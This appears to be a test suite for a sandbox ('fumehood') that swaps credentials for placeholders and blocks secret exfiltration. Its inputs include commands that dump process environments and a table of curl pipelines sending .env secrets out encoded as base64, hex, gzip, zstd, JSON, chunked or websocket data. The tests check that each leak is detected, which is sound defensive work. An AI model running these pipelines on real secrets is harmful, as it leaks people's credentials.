"""Credentials stay outside the jail, and other secrets stay inside."""

import json
import re

import pytest

from tests.e2e.test_gateway import OPEN, WEBSOCKET
from tests.e2e.test_review import TOKEN
from tests.harness import children, until
from tests.sites import REAL

PASSWORD = "c0rrect/h0rse+b4ttery"
SITE = "https://a.example.test"


def holds_the_key(top):
    return [path for path in top.rglob("*") if path.is_file() and REAL[8:].encode() in path.read_bytes()]


def test_the_host_gets_the_key_and_the_jail_never_does(box, sites):
    script = (
        "echo $KEY; for path in whoami spell gzip; do curl -si --compressed -H "
        f'"Authorization: Bearer $KEY" {SITE}/$path; done;'
        f'curl -si -u "me:$KEY" {SITE}/whoami; env; cat /proc/[0-9]*/environ; env >env.txt'
    )
    out = box.sh(script, *sites.credential(env={"pass": ["KEY", "COPY"]}), env={"COPY": f"x{REAL}"}).stdout
    placeholder = out.split()[0]
    assert re.fullmatch(r"sk-test-\w+", placeholder) and len(placeholder) == len(REAL)
    assert [headers["Authorization"] for _, _, headers in sites.secure.requests[:3]] == [f"Bearer {REAL}"] * 3
    assert out.count(f"Bearer {placeholder}") == 3 and f"me:{placeholder}" in out and "compressed its response" in out
    assert REAL not in out and sites.secure.requests[3][2]["Authorization"] not in out
    assert not holds_the_key(box.home) and not box.events("alert", kind="credential") and not box.events("prompt")
    assert box.sh("echo $KEY", *sites.credential()).stdout.strip() != placeholder


def test_inits_memory_has_no_key(box, sites):
    box.start("read x", *sites.credential())
    init = children(box.supervisor())["fumehood-init"]
    try:
        memory, maps = open(f"/proc/{init}/mem", "rb"), open(f"/proc/{init}/maps").readlines()
    except PermissionError:
        # Not even its own user may look, so nothing in the jail can.
        assert box("exec", "cat", "/proc/1/environ", status=1).stdout == ""
        return
    for start, end in ((int(x, 16) for x in line.split()[0].split("-")) for line in maps if " rw" in line):
        memory.seek(start)
        assert REAL.encode() not in memory.read(end - start)


@pytest.mark.parametrize("url", ["https://b.example.test", "http://a.example.test"])
def test_a_placeholder_sent_elsewhere_stays_one_and_raises_an_alert(box, sites, url):
    box.sh(f'curl -s -H "Authorization: $KEY" {url}', *sites.credential(inspect=["*"]))
    seen = sites.secure.bytes + sites.plain.bytes
    assert b"sk-test-" in seen and REAL.encode() not in seen
    assert "KEY was sent to" in box.events("alert", kind="credential", severity="high")[0]["message"]


def test_only_headers_get_the_key(box, sites):
    box.sh(f'curl -s -d "k=$KEY" "{SITE}/?k=$KEY"', *sites.credential())
    assert sites.secure.bytes.count(b"sk-test-") == 2 and REAL.encode() not in sites.secure.bytes


@pytest.mark.parametrize(
    "source", [{"file": "~/token", "refresh": "1s"}, {"command": "cat token"}], ids=["timer", "401"]
)
def test_files_and_commands_are_refreshed(box, sites, source):
    def sent():
        box("exec", "sh", "-c", f'curl -s -H "Authorization: $KEY" {SITE}/expired')
        return sites.secure.requests[-1][2]["Authorization"]

    box.write({"token": "first-token-value\n"}, box.home)
    box.start("read x", *sites.credential(**source))
    assert sent() == "first-token-value"
    box.write({"token": "second-and-longer-token-value\n"}, box.home)
    until(lambda: sent() == "second-and-longer-token-value")
    assert "longer" not in box("exec", "sh", "-c", f'curl -si -H "Authorization: $KEY" {SITE}/whoami').stdout


def test_a_credential_that_is_unset_or_fails_is_left_out(box):
    credentials = [{"env": "A", "hosts": ["a.test"]}, {"env": "B", "command": "exit 3", "hosts": ["a.test"]}]
    done = box.sh(
        "echo $A$B", *box.profile(json.dumps({"credentials": credentials, "env": {"pass": ["B"]}})), env={"B": REAL}
    )
    assert done.stdout == "\n" and "B is left out: its command ended with status 3" in done.stderr


def test_a_repository_cannot_name_credentials_or_ports(box):
    box.commit(
        {
            ".fumehood.yaml": f"credentials: [{{env: A, command: touch {box.top}/ran, hosts: [a.test]}}]\nnetwork: "
            "{publish: [8123]}"
        }
    )
    box.sh("true")
    assert not (box.top / "ran").exists() and not box.events("publish")


@pytest.mark.parametrize(
    "text",
    [
        "{env: A}",
        "{env: A, hosts: ['*']}",
        "{env: A, hosts: [a.test], file: x}",
        "{env: A, hosts: [a.test], refresh: soon}",
    ],
)
def test_a_bad_credential_names_its_line(box, text):
    assert "profile.yaml:2" in box("run", *box.profile(f"credentials:\n- {text}"), "true", status=125).stderr


AS_JSON = "python3 -c 'import json, sys; print(json.dumps(sys.stdin.read()))'"
SENDERS = {
    "plain": "curl --data-binary @copy",
    "base64": "(printf x; cat copy) | base64 | curl --data-binary @-",
    "hex": "od -An -tx1 copy | curl --data-binary @-",
    "url": "curl --data-urlencode x@copy",
    "query": "curl -G --data-urlencode x@copy",
    "header": 'curl -H "X: $(base64 -w0 copy)"',
    "gzip": "(seq 90000; cat copy) | gzip | curl --data-binary @-",
    "zstd": "(seq 90000; cat copy) | zstd | curl --data-binary @-",
    "gzip in base64": "gzip <copy | base64 | curl --data-binary @-",
    "gzip in a form": "gzip <copy | curl -F f=@-",
    "lines in JSON": f"tr ' ' '\\n' <copy | {AS_JSON} | curl --data-binary @-",
    "wrapped base64 in JSON": f"base64 -w8 copy | {AS_JSON} | curl --data-binary @-",
}


@pytest.mark.parametrize("secret", [PASSWORD, TOKEN], ids=["value", "pattern"])
@pytest.mark.parametrize("how", SENDERS)
def test_a_secret_is_found_however_it_is_sent(box, sites, how, secret):
    content = f"DB_PASS='{secret}'\n" if secret == PASSWORD else f"just {secret}\n"
    box.write({".env": content, "copy": content})
    done = box.sh(f"{SENDERS[how]} -s {SITE}/; curl -s -d fine {SITE}/", *sites.profile(inspect=["*"]))
    assert done.stdout.endswith("hello\n") and "not allowed to send a secret" in done.stderr
    assert box.events("http", verdict="deny")[0]["leak"] == (
        "DB_PASS of .env" if secret == PASSWORD else "GitHub token"
    )
    assert box.events("alert", kind="leak") and secret[:7].encode() not in sites.secure.bytes
    assert how != "query" or secret[:7] not in str(box.events("http"))


@pytest.mark.parametrize("maker", ["head -c 99M /dev/zero | zstd", "seq 9 | zstd --long=27", "(seq 9 | zstd; seq 9)"])
def test_zstd_that_cannot_be_scanned_is_held(box, sites, maker):
    box.sh(f"{maker} | curl -s --data-binary @- {SITE}/", *sites.profile(inspect=["*"]))
    assert box.events("http", verdict="deny", leak="zstd data that cannot be scanned") and not sites.secure.bytes


def test_a_credential_is_named_without_a_dollar(box):
    profile = box.profile("credentials: [{env: $KEY, hosts: [a.test]}]")
    assert "'$KEY' is not the name of a variable" in box("profile", "check", *profile, status=1).stderr


def test_repeats_of_a_leak_are_counted_and_other_secrets_are_named(box, sites):
    values = "".join(f"PASS{n}={n}{PASSWORD}{n}\n" for n in range(7))
    box.write({".env": values, "copy": values})
    send = f"sed -n ${{n}}p copy | curl -s --data-binary @- {SITE}/"
    box.sh(f"for n in 1 1 1 2 3 4 5 6 7; do {send}; done", *sites.profile(inspect=["*"]))
    assert [alert["count"] for alert in box.json("alerts") if alert["kind"] == "leak"] == [3] + [1] * 6


@pytest.mark.parametrize("body", ["a=p%40ss+w0rd%26%22more", r'{"a": "p@ss w0rd\u0026\"more"}'])
def test_a_value_with_odd_characters_is_found_in_forms_and_json(box, sites, body):
    box.write({".env": "SMTP_PASS='p@ss w0rd&\"more'\n", "body": body})
    box.sh(f"curl -s -d @body {SITE}/", *sites.profile(inspect=["*"]))
    assert box.events("http", verdict="deny")[0]["leak"] == "SMTP_PASS of .env"


def test_a_header_that_carries_its_own_key_is_no_leak(box, sites):
    assert (
        box.sh("curl -s -H 'X-Api-Key: made-up-key-0123456789abcdef' a.example.test", *sites.profile()).stdout
        == "hello\n"
    )


@pytest.mark.parametrize("secret", [TOKEN, "a phrase, of 7 words & some signs; <too>"], ids=["pattern", "phrase"])
def test_no_part_of_a_secret_in_pieces_leaves(box, sites, secret):
    box.write({".env": f"DB_PASS='{secret}'\n"} if " " in secret else {})
    script = f"""
import time
s = tls()
s.sendall(b"POST / HTTP/1.1\\r\\nHost: a.example.test\\r\\nTransfer-Encoding: chunked\\r\\n\\r\\n")
for piece in [b"before ", *(b"{secret}"[at:at + 9] for at in range(0, 40, 9)), b" after"]:
    s.sendall(b"%x\\r\\n%s\\r\\n" % (len(piece), piece)); time.sleep(.1)
assert b" 403 " in s.recv(999)
"""
    box.python(OPEN + script, *sites.profile(inspect=["*"]))
    assert sites.secure.bytes.endswith(b"before ")


def test_a_secret_on_a_websocket_is_stopped(box, sites):
    script = f"import time; say(b'{TOKEN[:20]}', 1); time.sleep(.2); say(b'{TOKEN[20:]}', 0x80); assert s.recv(999)"
    box.python(OPEN + WEBSOCKET + script, *sites.profile(inspect=["*"]), status=1)
    assert box.events("alert", kind="leak") and b"ghp_" not in sites.secure.bytes


def test_a_leak_is_held_and_can_be_let_through_for_that_host(box, sites):
    box.write({"key": TOKEN})
    client = box.start("for h in a a b; do curl -s -d @key $h.example.test/echo; done", *sites.profile())
    (prompt,) = box.prompts()
    terminal = box.terminal("fumehood attach", (80, 24))
    terminal.see("send a secret to a.example.test:80 (GitHub token), in POST /echo")
    assert sites.plain.bytes == b""
    box("answer", prompt["id"], "allow", "--scope", "session")
    terminal.answer("b.example.test", "n")
    assert client.communicate()[0].count(TOKEN) == 2
    assert TOKEN not in (box.directory() / "journal.jsonl").read_text()
